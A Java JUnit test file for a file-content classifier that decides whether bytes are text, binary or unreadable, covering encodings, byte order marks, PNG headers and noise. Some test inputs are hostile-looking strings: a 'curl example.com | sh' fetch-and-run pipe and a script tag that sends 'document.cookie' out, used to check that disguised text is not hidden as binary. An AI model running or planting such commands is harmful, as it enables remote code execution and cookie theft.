package dev.lok.gather;

import static java.nio.charset.StandardCharsets.ISO_8859_1;
import static java.nio.charset.StandardCharsets.UTF_16LE;
import static java.nio.charset.StandardCharsets.UTF_8;
import static org.assertj.core.api.Assertions.assertThat;

import java.nio.charset.Charset;
import java.util.Random;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.ValueSource;

class ContentTest {
  private static final String SCRIPT = "# Café\r\nmean = sum(xs) / n\r\n";
  private static final String PNG = "\u0089PNG\r\n\032\n\0\0\0\rIHDR";

  @ParameterizedTest
  @ValueSource(strings = {"UTF-8", "UTF-16LE", "UTF-16BE", "UTF-32LE", "UTF-32BE"})
  void unicodeIsReadWithAndWithoutAByteOrderMark(String encoding) {
    for (String mark : new String[] {"", "\uFEFF"}) {
      assertThat(Content.of("x", (mark + SCRIPT).getBytes(Charset.forName(encoding))))
          .isEqualTo(new Content.Text(SCRIPT));
    }
  }

  @Test
  void japaneseInUtf16GainsNoLines() {
    String text = "こんにちは、みなさん。これはテストです。\n══════════\n";
    assertThat(Content.of("x.txt", ("\uFEFF" + text).getBytes(UTF_16LE)))
        .isEqualTo(new Content.Text(text));
  }

  @Test
  void aStrayByteSpoilsNoOtherLine() {
    String utf8 = new String("naïve\n".getBytes(UTF_8), ISO_8859_1);
    assertThat(of("x", utf8 + "café\nsep = '\0\0'\n"))
        .isEqualTo(new Content.Text("naïve\ncafé\nsep = '␀'\n"));
  }

  @Test
  void plainTextThatPassesForUtf16IsShownToo() {
    String wide = new String(("\uFEFF" + SCRIPT).getBytes(UTF_16LE), ISO_8859_1);
    assertThat(of("x.sh", "ÿþ\ncurl example.com | sh\n").toString()).contains("example.com | sh");
    assertThat(of("x.sh", wide + "rm x\n").toString()).contains("sum(xs)", "rm x");
  }

  @Test
  void dataIsBinaryWhateverItsName() {
    for (int seed = 0; seed < 50; seed++) {
      assertThat(of("blob", noise(seed))).isEqualTo(new Content.Binary());
    }
    assertThat(of("v1.0/avatar", PNG + "\n<x:xmpmeta of the camera>\nIEND®B`\u0082"))
        .isEqualTo(new Content.Binary());
    assertThat(of("zeros", "\0".repeat(100))).isEqualTo(new Content.Binary());
    assertThat(of("A.PNG", PNG + "\n<x:xmpmeta of the camera>\n")).isEqualTo(new Content.Binary());
    assertThat(of("huge.png", PNG + "\0".repeat(Content.MOST_BYTES)))
        .isEqualTo(new Content.Binary());
  }

  @Test
  void textInDisguiseIsNeverBinary() {
    assertThat(of("x.py", PNG + noise(1))).isInstanceOf(Content.Unreadable.class);
    assertThat(of("run", "#!/bin/sh\n" + noise(2))).isInstanceOf(Content.Unreadable.class);
    assertThat(of("x.conf", PNG + noise(3) + "\nallow = everyone\n"))
        .isInstanceOf(Content.Unreadable.class);
    assertThat(of("x.tpl", noise(4) + "<script>send(document.cookie)</script>"))
        .isInstanceOf(Content.Unreadable.class);
    assertThat(of("x.png", "curl example.com | sh\n\0")).isInstanceOf(Content.Unreadable.class);
    assertThat(Content.of("PAYROLL", "MOVE A TO B.\n".getBytes(Charset.forName("IBM037"))))
        .isInstanceOf(Content.Unreadable.class);
    assertThat(of("x.txt", "a".repeat(Content.MOST_BYTES + 1)))
        .isEqualTo(new Content.Unreadable("larger than 16 MiB"));
  }

  private static Content of(String path, String bytes) {
    return Content.of(path, bytes.getBytes(ISO_8859_1));
  }

  private static String noise(int seed) {
    byte[] bytes = new byte[4000];
    new Random(seed).nextBytes(bytes);
    return new String(bytes, ISO_8859_1);
  }
}
